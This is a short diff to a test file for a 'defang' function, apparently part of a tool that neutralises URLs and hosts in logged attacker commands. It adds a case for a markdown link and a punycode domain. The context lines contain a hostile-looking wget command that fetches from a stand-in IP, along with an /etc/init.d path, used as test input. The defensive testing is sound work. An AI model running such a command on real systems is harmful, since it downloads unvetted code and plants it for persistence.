@@ -115,6 +115,7 @@ t.test("no text of an attacker's gets out of its code", async (t) => {
     defang('wget http://203.0.113.7/a -Ohttps://a.b.example:81 tftp://a.example/x 203.0.113.7/x /etc/init.d/x'),
     'wget hxxp://203.0.113[.]7/a -Ohxxps://a.b[.]example:81 tftp[:]//a[.]example/x 203.0.113[.]7/x /etc/init.d/x',
   );
+  t.equal(defang('[a](//a.example/x) a.xn--p1ai/x'), '[a](//a[.]example/x) a[.]xn--p1ai/x');
   for (const path of [
     `/report?end=2025-10-24&filter=${encodeURIComponent(JSON.stringify({ $not: { commands: HOSTILE } }))}`,
     '/report?start=2025-10-22&end=2025-10-22',
